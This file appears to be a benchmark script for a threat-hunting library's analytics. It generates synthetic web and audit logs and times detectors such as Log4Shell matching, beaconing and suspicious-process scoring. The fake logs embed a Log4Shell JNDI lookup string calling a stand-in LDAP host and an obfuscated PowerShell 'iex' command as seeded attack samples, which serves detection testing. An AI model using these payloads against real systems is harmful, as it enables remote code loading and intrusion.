// Times each analytic through APPLY on generated logs of two sizes, and prints a Markdown table.
// Usage: node tests/bench/analytics.mjs [--sizes=100000,1000000] [--only=psd] [--library=dist/lib/index.js]
import { pathToFileURL } from 'node:url';
import { parseArgs } from 'node:util';

const { values: options } = parseArgs({
  options: {
    sizes: { type: 'string', default: '100000,1000000' },
    only: { type: 'string', default: '' },
    library: { type: 'string', default: 'dist/lib/index.js' },
  },
});
const { HuntSession } = await import(pathToFileURL(options.library).href);

const scrambled = (n, range) => (Math.imul(n ^ (n >>> 7), 0x9e3779b1) >>> 4) % range;
const dateOf = (n) => new Date(Date.UTC(2025, 0, 6) + n * 250);

function request(n) {
  const [, day, month, year, clock] = dateOf(n).toUTCString().split(' ');
  const client = `10.0.${scrambled(n, 200)}.${scrambled(n + 1, 100)}`;
  const target =
    n % 1000 ? `/item/${n}?from=${scrambled(n, 9)}` : '/?q=${${lower:j}ndi:ldap://203.0.113.5/a}';
  return `${client} - - [${day}/${month}/${year}:${clock} +0000] "GET ${target} HTTP/1.1" 200 ${scrambled(n, 900_000)} "-" "agent"\n`;
}

function processStart(n) {
  const name = n % 20 ? `tool${scrambled(n, 500)}` : 'pwsh';
  const argument = n % 20 ? `--job=${n}` : `iex('l'+'s')#${n}`;
  const stamp = `msg=audit(${(dateOf(n) / 1000).toFixed(3)}:${n + 1}):`;
  return `type=SYSCALL ${stamp} arch=c000003e syscall=59 success=yes ppid=1 pid=${n + 2} uid=0 exe="/bin/${name}"\ntype=EXECVE ${stamp} argc=2 a0="${name}" a1="${argument}"\n`;
}

/** A database of one node, which puts every address in one place. */
function tinyMmdb() {
  const text = (value) => [0x40 | value.length, ...Buffer.from(value)];
  const map = (entries) => [
    0xe0 | Object.keys(entries).length,
    ...Object.entries(entries).flatMap(([key, value]) => [...text(key), 0xa1, value]),
  ];
  const metadata = [
    0xab,
    0xcd,
    0xef,
    ...Buffer.from('MaxMind.com'),
    ...map({ node_count: 1, record_size: 24, ip_version: 4 }),
  ];
  return new File(
    [
      new Uint8Array([
        0,
        0,
        17,
        0,
        0,
        17,
        ...new Array(16).fill(0),
        ...map({ latitude: 10, longitude: 20 }),
        ...metadata,
      ]),
    ],
    'city.mmdb',
  );
}

const WORKLOADS = [
  {
    line: request,
    statements: [
      ['network-traffic', 'attribute-plot ON v WITH XPARAM=first_observed'],
      ['network-traffic', 'beaconing ON v'],
      ['network-traffic', 'rarity ON v WITH attribute=src_ref.value'],
      ['network-traffic', 'sklearn-cluster ON v WITH columns=dst_byte_count'],
      ['network-traffic', 'sklearn-cluster ON v WITH columns=dst_byte_count, method=dbscan, eps=20'],
      ['network-traffic', 'ip-enrichment ON v'],
      ['network-traffic', 'pin-IP-on-map ON v'],
      ['network-traffic', "ioc-match ON v WITH indicators=['10.0.7.0/24']"],
      ['x-oca-event', 'log4shell ON v'],
      ['x-oca-event', 'templates ON v'],
    ],
  },
  {
    line: processStart,
    statements: [
      ['process', 'suspicious-process-scoring ON v'],
      ['process', 'psd ON v'],
    ],
  },
];

const sizes = options.sizes.split(',').map(Number);
const seconds = new Map();
for (const { line, statements } of WORKLOADS) {
  const chosen = statements.filter(([, statement]) => new RegExp(options.only).test(statement));
  for (const size of chosen.length > 0 ? sizes : []) {
    const hunt = await HuntSession.open();
    await hunt.addSources([
      new File([Array.from({ length: size }, (_, n) => line(n)).join('')], 'bench.log'),
      tinyMmdb(),
    ]);
    for (const [type, statement] of chosen) {
      const [{ entities }] = await hunt.execute(`v = GET ${type}`);
      if (entities < size) throw new Error(`Expected ${size} of ${type}, and got ${entities}.`);
      const start = performance.now();
      await hunt.execute(`APPLY ${statement}`);
      seconds.set(statement, [...(seconds.get(statement) ?? []), (performance.now() - start) / 1000]);
    }
    await hunt.close();
  }
}

console.log(
  `| APPLY | ${sizes.map((size) => `${size.toLocaleString('en-US')} entities`).join(' | ')} | Growth |`,
);
console.log(`|${' --- |'.repeat(sizes.length + 2)}`);
for (const [statement, times] of seconds) {
  const cells = times.map((time) => `${time.toFixed(1)} s`);
  console.log(`| \`${statement}\` | ${cells.join(' | ')} | ${(times.at(-1) / times[0]).toFixed(1)}× |`);
}
